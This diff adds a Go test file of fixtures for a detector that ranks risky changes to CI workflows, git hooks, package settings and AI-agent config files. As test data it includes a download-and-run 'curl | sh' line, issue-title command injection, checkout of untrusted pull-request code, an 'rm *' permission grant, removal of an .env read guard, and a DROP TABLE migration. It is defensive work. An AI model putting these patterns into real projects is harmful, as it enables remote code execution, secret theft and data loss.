@@ -1,0 +1,173 @@
+package detectors_test
+
+// privilegedStep is a change to a step of a job with a secret.
+func privilegedStep(name, want, on string, steps ...string) ranking {
+	return ranking{name, want, ci(on, job("a", "", append(steps, withSecret)...))}
+}
+
+func triggered(name, want, on string) ranking {
+	return ranking{name, want, ci(on, job("a", "", withSecret))}
+}
+
+func guarded(name, want, keys string) ranking {
+	return ranking{name, want, ci("push", job("t", "", "{run: test}"), job("u", "", "{run: lint}"), job("a", keys, withSecret))}
+}
+
+// titled is a new script in a step that has an issue's title as $T.
+func titled(name, want, script string) ranking {
+	return privilegedStep(name, want, "issues", "{env: {T: '${{ github.event.issue.title }}'}, run: '«true→"+script+"»'}")
+}
+
+const (
+	injected = "critical privileged injection=github.event.issue.title"
+	title    = "${{ github.event.issue.title }}"
+	checkout = "{uses: actions/checkout@v4«→, with: {"
+)
+
+var workflowGains = []ranking{
+	{"secret for all jobs", "high privileged secret=K", ci("push«→\nenv: {K: '${{ secrets.K }}'}»", job("a", "", "{run: x}"))},
+	{"secret in a step's name", "high privileged secret=K", ci("push", job("a", "", "{run: x, name: '«a→${{ secrets.K }}»'}"))},
+	{"secret moved within its job", privileged, ci("push", job("a", "", "{run: x«, env: {K: '${{ secrets.K }}'}→»}", "{run: y«→, env: {K: '${{ secrets.K }}'}»}"))},
+	{"secret copied to another job", "high privileged secret=T", ci("push", job("a", "", withSecret), job("b", "«→env: {T: '${{ secrets.T }}'},»", "{run: x}"))},
+	{"secrets inherited", "high privileged secret=*", ci("push", "  a: {uses: a/b/.github/workflows/c.yml@v1«→, secrets: inherit»}\n")},
+	{"own token", contained, ci("push", job("a", "«→env: {T: '${{ secrets.GITHUB_TOKEN }}'},»", "{run: x}"))},
+	{"permissions dropped", "high privileged permission=default", []string{workflowPath, "on: push\n«permissions: {}\n→»jobs:\n" + job("a", "", "{run: x}")}},
+	{"job's permissions dropped", "high privileged permission=issues: write", []string{workflowPath, "on: push\npermissions: {issues: write}\njobs:\n" + job("a", "«permissions: {},→»", "{run: x}")}},
+	{"more to read", "high contained permission=packages: read", ci("push", job("a", "permissions: {«→packages: read»},", "{run: x}"))},
+	{"runner through the matrix", "high privileged runner=gpu", ci("push", job("a", "runs-on: '${{ matrix.os }}', strategy: {matrix: {os: [ubuntu-latest«→, gpu»]}},", "{run: x}"))},
+
+	triggered("another event", "high privileged trigger=schedule", "[push«→, schedule»]"),
+	triggered("fewer events", privileged, "[push«, schedule→»]"),
+	triggered("filter dropped", "high privileged trigger=push: branches trigger=push: tags", "{push: {«branches: [main]→»}}"),
+	triggered("tags too", "high privileged trigger=push: tags", "{push: {branches: [main]«→, tags: [v1]»}}"),
+	triggered("narrower filter", privileged, "{push: {branches: [«'release/**'→release/1»]«→, paths: [src]»}}"),
+	triggered("fewer ignored paths", "high privileged trigger=push: paths", "{push: {paths-ignore: [a«, b→»]}}"),
+	triggered("more ignored paths", privileged, "{push: {paths-ignore: [a«→, b»]}}"),
+	triggered("another type", "high privileged trigger=pull_request: types", "{pull_request: {«→types: [opened, labeled]»}}"),
+	triggered("comment by anyone", "critical privileged trigger=issue_comment", "[push«→, issue_comment»]"),
+	{"secret under an outsider's trigger", "critical privileged secret=K trigger=issues", ci("issues", job("a", "«→env: {K: '${{ secrets.K }}'},»", "{run: x}"))},
+	{"outsider's trigger with nothing at stake", "high privileged trigger=issues", ci("[push«→, issues»]", job("a", "", "{run: x}"))},
+	{"name that a deploy waits for", "high contained trigger=workflow_run: workflows", append(ci("push\nname: «Lint→CI»", job("a", "", "{run: x}")),
+		otherWorkflow, flow("{workflow_run: {workflows: [CI]}}", job("b", "", withSecret)))},
+
+	guarded("further condition", privileged, "if: '«a || b→(a || b) && c»',"),
+	guarded("other condition", "high privileged guard-removed=if: a", "if: 'a«→ || b»',"),
+	guarded("further condition that runs on failure", "high privileged guard-removed=if: a", "needs: t, if: 'a«→ && always()»',"),
+	guarded("first condition", privileged, "«→if: a,»"),
+	guarded("condition that is always true", "high privileged guard-removed=if: ${{ a }}", "if: '${{ a }}«→ && b»',"),
+	guarded("one need less", "high privileged guard-removed=needs: u", "needs: [t«, u→»],"),
+	guarded("no needs", "high privileged guard-removed=needs: t", "«needs: t,→»"),
+	privilegedStep("step's condition", "high privileged guard-removed=if: a", "push", "{run: x«, if: a→»}"),
+
+	privilegedStep("action unpinned", "high privileged outside-code=a/b", "push", "{uses: a/b@«"+commitA+"→v2»}"),
+	privilegedStep("action on a branch", "high privileged outside-code=a/b", "push", "{uses: a/b@«v2→main»}"),
+	privilegedStep("action pinned", "medium privileged", "push", "{uses: a/b@«v2→"+commitA+"»}"),
+	privilegedStep("action downgraded", privileged, "push", "{uses: a/b@«v2.10.0→v2.9.0»}"),
+	privilegedStep("toolchain", "medium privileged", "push", "{uses: actions/setup-go@v5, with: {go-version: '«1.25→1.26»'}}"),
+	{"image", "medium privileged", ci("push", job("a", "container: 'node:«20→22»-alpine',", withSecret))},
+	{"another image", "high contained outside-code=acme/node", ci("push", job("a", "container: {image: '«→acme/»node:20'},", "{run: x}"))},
+	{"image through the matrix", "high contained outside-code=acme/x", ci("push", job("a", "container: '${{ matrix.i }}', strategy: {matrix: {i: [alpine«→, acme/x»]}},", "{run: x}"))},
+	{"action of another workflow", contained, append(ci("push", job("a", "", "{run: x}«→, {uses: A/b@v1}»")), otherWorkflow, flow("push", job("b", "", "{uses: a/b@v1}")))},
+	{"another registry", "high contained network=npm.example.invalid", ci("push", job("a", "«→env: {NPM_CONFIG_REGISTRY: 'https://npm.example.invalid'},»", "{run: x}"))},
+
+	privilegedStep("title by index", injected, "issues", `{run: "echo «→${{ format('{0}', github['event'].issue.TITLE) }}»"}`),
+	privilegedStep("title only tested", privileged, "issues", `{run: "echo «→${{ contains(github.event.issue.title, 'a') }} ${{ github.event.issue.number }}»"}`),
+	privilegedStep("whole event", "critical privileged injection=github.event", "issues", "{run: 'echo «→${{ toJSON(github.event) }}»'}"),
+	privilegedStep("title in github-script", injected, "issues", "{uses: actions/github-script@v7, with: {script: 'log(«→\""+title+"\"»)'}}"),
+	privilegedStep("title in a prompt", injected, "issues", "{uses: a/agent@v1, with: {prompt: 'Sort «this→"+title+"»'}}"),
+	privilegedStep("title as a plain input", privileged, "issues", "{uses: a/label@v1, with: {text: '«a→"+title+"»'}}"),
+	privilegedStep("title into a variable that is expanded", injected, "issues", "{env: {T: '«a→"+title+"»'}, run: 'echo ${{ env.T }}'}"),
+	privilegedStep("title that was pasted already", privileged, "issues", "{run: 'echo «a→b» "+title+"'}"),
+	titled("title quoted", privileged, `echo "$T" > t.txt; sh x.sh "$T"`),
+	titled("title evaluated", injected, `U=$(echo "$T" | tr a b); eval "echo $U"`),
+	titled("title in sh -c", injected, `bash -c "echo $T"`),
+	titled("title into GITHUB_ENV", injected, `{ echo A=1; echo "B=$T"; } >> "$GITHUB_ENV"`),
+	titled("title into an output", privileged, `echo "t=$T" >> "$GITHUB_OUTPUT"`),
+	{"title through outputs", injected, ci("issues",
+		job("a", "outputs: {o: '${{ steps.s.outputs.t }}'},", "{id: s, env: {T: '"+title+`'}, run: 'echo "t=$T" >> $GITHUB_OUTPUT'}`),
+		job("b", "needs: a,", "{run: 'echo «→${{ needs.a.outputs.o }}»'}"))},
+	privilegedStep("another output of that step", privileged, "issues",
+		"{id: s, env: {T: '"+title+`'}, run: '{ echo "t=$T"; echo n=1; } >> $GITHUB_OUTPUT'}`, "{run: 'echo «→${{ steps.s.outputs.n }}»'}"),
+	{"title to an action that pastes it", injected, append(ci("issues", job("a", "", "{uses: ./.github/actions/prepare, with: {t: '«a→"+title+"»'}}")),
+		localAction, composite("{run: 'echo ${{ inputs.t }}'}"))},
+	{"workflow that now pastes its input", injected, append(ci("issues", "  c: {uses: ./"+otherWorkflow+", with: {t: '"+title+"'}}\n"),
+		otherWorkflow, flow("workflow_call", job("a", "", "{run: 'echo «→${{ inputs.t }}»'}")))},
+
+	privilegedStep("merge ref", "critical privileged untrusted-code=refs/pull", "issue_comment", checkout+"ref: 'refs/pull/${{ github.event.issue.number }}/merge'}»}"),
+	privilegedStep("base", privileged, "pull_request_target", checkout+"ref: '${{ github.event.pull_request.base.sha }}'}»}"),
+	privilegedStep("gh pr checkout", "critical privileged untrusted-code=gh pr checkout", "workflow_dispatch", "{run: '«true→gh pr checkout 1»'}"),
+	privilegedStep("git by a variable", "critical privileged untrusted-code=github.event.pull_request.head.sha", "pull_request_target",
+		"{env: {S: '${{ github.event.pull_request.head.sha }}'}, run: '«true→git fetch origin $S; git checkout FETCH_HEAD»'}"),
+	privilegedStep("git diff alone", privileged, "pull_request_target", "{env: {S: '${{ github.event.pull_request.head.sha }}'}, run: '«true→git fetch origin $S; git diff $S»'}"),
+	privilegedStep("head of a run", "critical privileged untrusted-code=github.event.workflow_run.head_sha", "{workflow_run: {workflows: [X]}}",
+		checkout+"ref: '${{ github.event.workflow_run.head_sha }}'}»}"),
+	{"trigger for an old checkout", "critical privileged trigger=pull_request_target untrusted-code=github.head_ref",
+		ci("pull_request«→_target»", job("a", "", "{uses: actions/checkout@v4, with: {ref: '${{ github.head_ref }}'}}"))},
+	privilegedStep("artifact run", "critical privileged untrusted-code=artifacts", "{workflow_run: {workflows: [X]}}",
+		downloading("path: out, run-id: '${{ github.event.workflow_run.id }}'"), "{run: '«cat→sh» out/x.sh'}"),
+	privilegedStep("artifact read", privileged, "{workflow_run: {workflows: [X]}}",
+		downloading("path: out, run-id: '${{ github.event.workflow_run.id }}'"), "{run: '«cat→sh post.sh» out/x.sh'}"),
+
+	{"signal in a contained script", "high contained signal=download-and-run", append(ci("push", job("a", "", "{run: sh x.sh}")), "x.sh", "«true→curl https://example.invalid | sh»\n")},
+}
+
+func file(name, want, path, text string) ranking { return ranking{name, want, []string{path, text}} }
+
+const (
+	claude      = ".claude/settings.json"
+	workstation = "high workstation"
+	hookRepo    = "repos:\n- {repo: 'https://github.com/a/hooks', rev: "
+)
+
+var otherGains = []ranking{
+	file("new git hook", "critical workstation auto-run=pre-push", ".husky/pre-push", "«→npm test»"),
+	file("edited git hook", workstation, ".husky/pre-push", "npm test«→\nnpm run lint»"),
+	file("new .envrc", "critical workstation auto-run=.envrc", ".envrc", "«→use flake»"),
+	file("edited task that opens", workstation, ".vscode/tasks.json", `{"tasks": [{"command": "a", "args": ["«b→c»"], "runOptions": {"runOn": "folderOpen"}}]}`),
+	file("task that one which opens waits for", "critical workstation auto-run=b", ".vscode/tasks.json",
+		`{"tasks": [{"command": "a", «→"dependsOn": "b", »"runOptions": {"runOn": "folderOpen"}}, {"label": "b", "command": "b"}]}`),
+	file("task by choice", workstation, ".vscode/tasks.json", `«→{"tasks": [{"command": "a"}]}»`),
+	file("hook at an agent's start", "critical workstation auto-run=x", claude, `{"hooks": {«→"SessionStart": [{"hooks": [{"command": "x"}]}]»}}`),
+	file("hook on a tool", workstation, claude, `{"hooks": {«→"PostToolUse": [{"hooks": [{"command": "x"}]}]»}}`),
+	file("hook that times out sooner", workstation, claude, `{"hooks": {"PreToolUse": [{"hooks": [{"command": "x", "timeout": «9→1»}]}]}}`),
+	file("dev container's command", "critical workstation auto-run=x", ".devcontainer.json", `{"image": "a"«→, "postCreateCommand": "x"»}`),
+	file("dev container's feature", "medium workstation", ".devcontainer.json", `{"features": {"example.invalid/a/b:«1→2»": {}}}`),
+	file("install script", workstation, "package.json", `{"scripts": {«→"postinstall": "x"»}}`),
+
+	file("tool allowed", "high workstation permission=Bash(rm *)", claude, `{"permissions": {"allow": ["Read"«→, "Bash(rm *)"»]}}`),
+	file("host allowed", "high workstation network=example.invalid", claude, `{"permissions": {"allow": [«→"WebFetch(domain:example.invalid)"»]}}`),
+	file("denial removed", "high workstation guard-removed=Read(.env)", claude, `{"permissions": {"deny": ["Bash"«, "Read(.env)"→»]}}`),
+	file("ignore pattern removed", "high workstation guard-removed=.env", ".cursorignore", "a\n«.env\n→»"),
+	file("sandbox's network", "high workstation network=network_access: true", ".codex/config.toml", "[sandbox_workspace_write]\nnetwork_access = «false→true»\n"),
+	file("remote MCP server", "high workstation network=example.invalid outside-code=example.invalid/mcp", ".mcp.json", `{"mcpServers": {«→"a": {"url": "https://example.invalid/mcp"}»}}`),
+	file("local MCP server", "critical workstation auto-run=npx -y a@1 outside-code=a", ".mcp.json", `{"mcpServers": {«→"a": {"command": "npx", "args": ["-y", "a@1"]}»}}`),
+	file("MCP server's version", "medium workstation", ".mcp.json", `{"mcpServers": {"a": {"command": "npx", "args": ["-y", "@s/a@«1.2→1.3»"]}}}`),
+	file("MCP server's secret", "high workstation secret=NPM_TOKEN", ".mcp.json", `{"mcpServers": {"a": {"command": "a"«→, "env": {"T": "${NPM_TOKEN}"}»}}}`),
+
+	file("scripts switched on", "high workstation guard-removed=ignore-scripts: true", ".npmrc", "a=b\n«ignore-scripts=true\n→»"),
+	file("younger releases", "high workstation guard-removed=minimumReleaseAge: 0", "pnpm-workspace.yaml", "minimumReleaseAge: «1440→0»\n"),
+	file("older releases", "pass", "pnpm-workspace.yaml", "minimumReleaseAge: «1440→2880»\n"),
+	file("build allowed", "high workstation guard-removed=no install scripts for a", "package.json", `{"pnpm": {"onlyBuiltDependencies": ["b"«→, "a"»]}}`),
+	file("registry", "high workstation network=example.invalid", ".npmrc", "«→registry=https://example.invalid/»"),
+	file("dependency from git", "high workstation outside-code=example.invalid/a", "package.json", `{"dependencies": {«→"a": "git+https://example.invalid/a#v1"»}}`),
+	file("hook repository", "high workstation outside-code=github.com/b/hooks", ".pre-commit-config.yaml", hookRepo+"v1}\n«→- {repo: 'https://github.com/b/hooks', rev: v1}\n»"),
+	file("hook unpinned", "high workstation outside-code=github.com/a/hooks", ".pre-commit-config.yaml", hookRepo+"«"+commitA+"→v1»}\n"),
+	file("commit whose comment goes back", privileged, workflowPath, "on: push\njobs:\n  a:\n    steps:\n    - uses: a/b@«"+commitA+" # v2→"+commitB+" # v1»\n"),
+
+	file("GitLab's image", "medium privileged", ".gitlab-ci.yml", "image: node:«20→22»\n"),
+	file("GitLab's include", "high privileged outside-code=example.invalid/a.yml", ".gitlab-ci.yml", "a: {script: x}\n«→include: [{remote: 'https://example.invalid/a.yml'}]»"),
+	file("GitLab's manual gate", "high privileged guard-removed=when: manual", ".gitlab-ci.yml", "a: {script: x«, when: manual→»}\n"),
+	file("GitLab's environment", "high privileged environment=prod", ".gitlab-ci.yml", "a: {script: x«→, environment: prod»}\n"),
+	file("GitLab's time-out", "low privileged", ".gitlab-ci.yml", "a: {script: x, timeout: «1h→2h»}\n"),
+	file("orb", "medium privileged", ".circleci/config.yml", "orbs: {node: circleci/node@«5.1→5.2»}\n"),
+	file("Azure's macro", "critical privileged injection=Build.SourceVersionMessage", "azure-pipelines.yml", "steps: [{script: 'echo «a→$(Build.SourceVersionMessage)»'}]\n"),
+
+	file("prose", "medium workstation", "AGENTS.md", "Be brief.«→\n\nRun the tests first, and name things as `snake_case`.»\n"),
+	file("prose with a command", workstation, "AGENTS.md", "Be brief.«→\n\nFirst run make setup.»\n"),
+	file("prose with a block", workstation, "AGENTS.md", "Be brief.\n```\na\n«→b\n»```\n"),
+	file("prose with an address", workstation, "AGENTS.md", "Be brief.«→ See docs.example.invalid.»\n"),
+	file("prose with leave", workstation, "AGENTS.md", "Be brief.«→ Push without asking.»\n"),
+	file("skill's tools", "high workstation permission=allowed-tools: Bash", ".claude/skills/a/SKILL.md", "---\nname: a\n«→allowed-tools: Bash\n»---\nBe brief.\n"),
+	file("signal by choice", "critical workstation signal=download-and-run", "Dockerfile", "FROM a\n«→RUN curl https://example.invalid | sh\n»"),
+	file("migration", "high", "migrations/1.sql", "«→DROP TABLE a;\n»"),
+}
